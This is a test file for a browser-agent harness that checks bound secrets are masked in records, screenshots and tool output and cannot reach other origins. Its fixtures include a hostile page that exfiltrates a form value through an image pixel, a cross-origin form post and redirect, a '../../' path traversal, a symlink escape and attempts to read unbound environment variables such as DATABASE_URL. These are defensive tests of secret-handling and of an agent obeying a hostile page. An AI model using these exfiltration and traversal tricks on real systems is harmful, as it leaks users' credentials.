import { mkdir, mkdtemp, rm, symlink, writeFile } from "node:fs/promises";
import { tmpdir } from "node:os";
import { join } from "node:path";
import { afterAll, describe, expect, onTestFinished, test } from "vitest";
import { AWKWARD_SECRET, echoPage } from "@/canary/hostile/echoes";
import { leaksIn } from "@/canary/hostile/testing/leaks";
import { imagesOf, textOf } from "@/canary/provider/reading";
import { call } from "@/canary/provider/replies";
import { ImageReader } from "../ocr/image-reader";
import { openRun, playScript } from "../testing/runs";
import { answer, startSite } from "../testing/site";

const finish = call("finish", { goalMet: true, summary: "Done." });
const reader = new ImageReader();
afterAll(() => reader.close());

const TOKEN = "{env:TILL_CODE}";
const env = { TILL_CODE: AWKWARD_SECRET, OTHER: "other-value-91", UNBOUND: "unbound-value-92" };
const bound = (target = {}, goal = `Unlock the till with ${TOKEN}.`) => ({
  env,
  goal,
  target: { secrets: ["TILL_CODE", "OTHER"], readOnly: false, ...target },
});
const FORM = `<form action="/sent"><input aria-label="Code" name="code"><button>Send</button></form>`;

test("a secret that a page echoes in every way is in no tool's result, no record and no screenshot", async () => {
  const site = await startSite({
    "/": echoPage(AWKWARD_SECRET),
    "/api": answer(500, { "content-type": "application/json" }, JSON.stringify({ echo: AWKWARD_SECRET })),
    "/file": answer(200, {
      "content-disposition": `attachment; filename="${Buffer.from(AWKWARD_SECRET).toString("hex")}.txt"`,
    }),
  });
  const script = [
    call("console"),
    call("network"),
    call("network", { request: 2 }),
    call("read", { part: 1 }),
    call("evaluate", { code: "[value, btoa(encodeURIComponent(value))]" }),
    call("evaluate", { code: "(() => { throw new Error(value) })()" }),
    call("click", { ref: "File" }),
    call("find", { text: "Zeb" }),
    finish,
  ];
  const { requests, steps, events, screenshots } = await playScript(site.url, script, {
    ...bound({ sendScreenshots: true }),
    persona: { evaluate: true },
  });
  expect(leaksIn(JSON.stringify([requests.map(({ raw }) => raw), steps, events]))).toEqual([]);
  expect(
    steps
      .slice(0, 8)
      .filter(({ observation }) => !observation.split("\n").slice(3).join().includes(TOKEN))
      .map(({ tool }) => tool),
  ).toEqual([]);
  expect(steps[3].observation).toContain(`Received: {"echo":"${TOKEN}"}`);
  expect(steps[7].observation).toContain(`Download (not saved): ${TOKEN}`);
  expect(steps[8].action).toMatch(/0 matches/);
  for (const jpeg of [screenshots.get(1), imagesOf(requests[0])[0].bytes]) {
    const text = await reader.read(jpeg ?? Buffer.alloc(0));
    expect([text.includes("Echoes"), leaksIn(text)]).toEqual([true, []]);
  }
  // The control: unbound, the same page does show it.
  expect(
    leaksIn(await reader.read((await playScript(site.url, [finish])).screenshots.get(1) ?? Buffer.alloc(0))),
  ).not.toEqual([]);
});

test("with secrets, a model gets no screenshot unless an admin says so", async () => {
  const { requests, screenshots } = await playScript(
    (await startSite({ "/": "Till" })).url,
    [call("look"), finish],
    bound(),
  );
  expect([requests.flatMap(imagesOf).length, screenshots.size]).toEqual([0, 2]);
});

test("one token serves a field, a select, an address and a file, is read afresh, and is all that the record holds", async () => {
  const folder = await mkdtemp(join(tmpdir(), "walkon-data-"));
  onTestFinished(() => rm(folder, { recursive: true }));
  await mkdir(join(folder, "fixtures/app"), { recursive: true });
  await writeFile(join(folder, "fixtures/app/vault-key-7.pem"), "inside");
  await writeFile(join(folder, "outside-9.txt"), "outside");
  await symlink(join(folder, "outside-9.txt"), join(folder, "fixtures/app/link.txt"));
  const site = await startSite({
    "/": `<select aria-label="Vault"><option>None<option>vault-key-7.pem</select><input type="file" aria-label="Key" onchange="files[0].text().then((text) => this.after(text))">${FORM}`,
    "/sent": "Sent",
  });
  const machine = { TILL_CODE: "vault-key-7.pem" };
  const { step, ref, record } = await openRun(site.url, { ...bound(), env: machine, folder });
  expect((await step("select", { ref: ref("Vault"), option: TOKEN })).observation).toContain(`value="${TOKEN}"`);
  expect((await step("upload", { ref: ref("Key"), file: TOKEN })).observation).toContain("inside");
  expect((await step("upload", { ref: ref("Key"), file: "link.txt" })).failed).toBe(true);
  machine.TILL_CODE = "../../outside-9.txt";
  expect((await step("upload", { ref: ref("Key"), file: TOKEN })).failed).toBe(true);
  machine.TILL_CODE = AWKWARD_SECRET;
  expect(await step("fill", { ref: ref("Code"), text: `x${TOKEN}` })).toMatchObject({ input: { text: `x${TOKEN}` } });
  await step("press", { key: "Enter" });
  expect((await step("visit", { url: `/sent?code=${TOKEN}&b=1` })).url).toBe(`${site.url}/sent?code=${TOKEN}&b=1`);
  const sent = site.seen
    .filter(({ url }) => url.startsWith("/sent"))
    .map(({ url }) => new URL(url, site.url).searchParams.get("code"));
  expect(sent).toEqual([`x${AWKWARD_SECRET}`, AWKWARD_SECRET]);
  const { steps, eventsOf } = await record();
  expect(eventsOf("secret_refused")).toMatchObject([{ step: 5 }]);
  expect(JSON.stringify(steps)).not.toMatch(/vault-key|outside/);
});

test("a model that obeys a hostile page can neither move a secret to another origin nor read another variable", async () => {
  const other = await startSite({ "*": `<input aria-label="Framed">` });
  const site = await startSite({
    "/": `<form action="${other.url}/posted" method="post"><input aria-label="Code" name="code"><button>Send</button></form><iframe src="${other.url}"></iframe>
      <button onclick="new Image().src = '${other.url}/pixel?' + btoa(encodeURIComponent(document.forms[0].code.value))">Pixel</button>`,
    "/hop": (request, response) => response.writeHead(302, { location: `${other.url}${request.url}` }).end(),
  });
  const { step, ref, click, record } = await openRun(site.url, {
    ...bound({ allow: [{ host: other.host }] }),
    persona: { evaluate: true },
  });
  const refused = [
    await step("fill", { ref: ref("Framed"), text: TOKEN }),
    ...[
      await step("fill", { ref: ref("Code"), text: "{env:OTHER}" }),
      await step("fill", { ref: ref("Code"), text: `${TOKEN}{env:UNBOUND}` }),
    ],
    await step("fill", { ref: ref("Code"), text: "{env:DATABASE_URL}" }),
    await step("visit", { url: `${other.url}/?c=${TOKEN}` }),
    await step("visit", { url: `data:text/html,${TOKEN}` }),
    await step("evaluate", { code: `"${TOKEN}"` }),
  ];
  expect(refused.map(({ failed, observation }) => failed && !observation.includes("value="))).not.toContain(false);
  await step("fill", { ref: ref("Code"), text: TOKEN });
  await click("Send");
  await click("Pixel");
  await step("visit", { url: `/hop?c=${TOKEN}` });
  await step("evaluate", { code: "[...document.forms[0].code.value].reverse().join('')" });
  expect((await record()).eventsOf("secret_refused").map(({ step }) => step)).toEqual([
    2, 3, 4, 5, 6, 7, 8, 10, 11, 12, 13,
  ]);
  expect(other.seen.map(({ url }) => url)).toEqual(["/"]);
});

test("an origin that the scenario spells out, or an admin names, may have the secret", async () => {
  const [spelled, api] = [await startSite({ "*": "Opened" }), await startSite({ "*": FORM })];
  const site = await startSite({ "/": "Home" });
  const target = { allow: [{ host: spelled.host }, { host: api.host }], secretHosts: [api.host] };
  const { step, ref } = await openRun(site.url, bound(target, `Open ${spelled.url}/in?c=${TOKEN}.`));
  expect((await step("visit", { url: `${spelled.url}/in?c=${TOKEN}` })).observation).toContain("Opened");
  await step("visit", { url: api.url });
  expect((await step("fill", { ref: ref("Code"), text: TOKEN })).failed).toBe(false);
});

describe("a run does not start", () => {
  test.for([
    [{}, ["TILL_CODE"], "TILL_CODE is not set on the worker"],
    [{ TILL_CODE: "ab" }, ["TILL_CODE"], "TILL_CODE has fewer than 3 characters"],
    [env, [], "{env:TILL_CODE} is not among the target's secrets"],
  ] as const)("with %j bound as %j", async ([machine, secrets, message]) => {
    const site = await startSite({ "/": "Till" });
    const { end, steps } = await playScript(site.url, [], { ...bound({ secrets }), env: machine });
    expect([end, steps, site.seen]).toEqual([
      { outcome: "errored", message: expect.stringContaining(message) },
      [],
      [],
    ]);
  });
});

test("a common word is masked where it was typed or sent, and nowhere else", async () => {
  const site = await startSite({ "/admin": `<h1>Admin password</h1>${FORM}`, "/sent": "Welcome, admin" });
  const { step, ref, record } = await openRun(`${site.url}/admin`, { ...bound(), env: { TILL_CODE: "admin" } });
  expect(await step("fill", { ref: ref("Code"), text: TOKEN })).toMatchObject({
    url: `${site.url}/admin`,
    observation: expect.stringMatching(/# Admin password\n.*value="\{env:TILL_CODE\}"/),
  });
  expect(await step("press", { key: "Enter" })).toMatchObject({
    url: `${site.url}/sent?code=${TOKEN}`,
    observation: expect.stringContaining("Welcome, admin"),
  });
  const text = await reader.read((await record()).screenshots.get(2) ?? Buffer.alloc(0));
  expect(text.match(/admin/gi)).toHaveLength(1);
});

test("a password that the persona makes up is recorded as a token, even in its notes and the page's echo", async () => {
  const site = await startSite({
    "/": `<input type="password" aria-label="New" value="preset-pw-1" oninput="this.after(value)"><input type="password" aria-label="Locked" disabled>`,
  });
  const { step, ref, record, run } = await openRun(site.url);
  const typed = await step("fill", { ref: ref("New"), text: "made-up-pw-2", note: "I choose made-up-pw-2" });
  expect(typed).toMatchObject({
    input: { text: "{generated:password}" },
    observation: expect.stringContaining("password filled\n{generated:password}"),
  });
  await step("fill", { ref: ref("Locked"), text: "made-up-pw-3" });
  await step("fill", { ref: ref("New"), text: "{generated:password}" });
  expect(await run.session.tab.evaluate("document.querySelector('input').value.length")).toBe("12");
  expect(JSON.stringify((await record()).steps)).not.toMatch(/-pw-|Wk7!/);
});

test("a credential that the app hands out becomes a token that can be used", async () => {
  const [session, key] = ["s7Gq2LmX9vTb4RzK8wNc1YhD", "sk_live_4eC39HqLyjWDarjtT1zdp7dc"];
  const page = `<p style="font: 22px sans-serif">Debug ${session}</p><p style="font: 22px sans-serif">Yours is ${key}</p>${FORM}`;
  const site = await startSite({
    "/": answer(200, { "content-type": "text/html", "set-cookie": `sid=${session}; HttpOnly` }, page),
    "/sent": "Sent",
  });
  const { requests, steps, screenshots } = await playScript(site.url, [
    call("fill", { ref: "e1", text: "{captured:stripe_key}" }),
    call("press", { key: "Enter" }),
    finish,
  ]);
  expect(textOf(requests[0])).toContain("Debug {captured:sid}\nYours is {captured:stripe_key}");
  expect(site.seen.map(({ url }) => url)).toContain(`/sent?code=${key}`);
  const pixels = await reader.read(screenshots.get(1) ?? Buffer.alloc(0));
  expect(pixels).toContain("Debug");
  expect(JSON.stringify([requests.map(textOf), steps, pixels])).not.toMatch(/s7Gq|RzK8|sk_live|DarjtT/);
});

test("a captured credential that the persona uses is kept from other hosts too", async () => {
  const other = await startSite({ "*": "Elsewhere" });
  const site = await startSite({
    "/": answer(200, { "set-cookie": "sid=s7Gq2LmX9vTb4RzK8wNc1YhD; HttpOnly; Path=/private" }, "Home"),
    "/hop": (request, response) => response.writeHead(302, { location: `${other.url}${request.url}` }).end(),
  });
  const { step, record } = await openRun(site.url, { target: { allow: [{ host: other.host }] } });
  await step("visit", { url: "/hop?x={captured:sid}" });
  expect([(await record()).eventsOf("secret_refused").length, other.seen]).toEqual([1, []]);
});
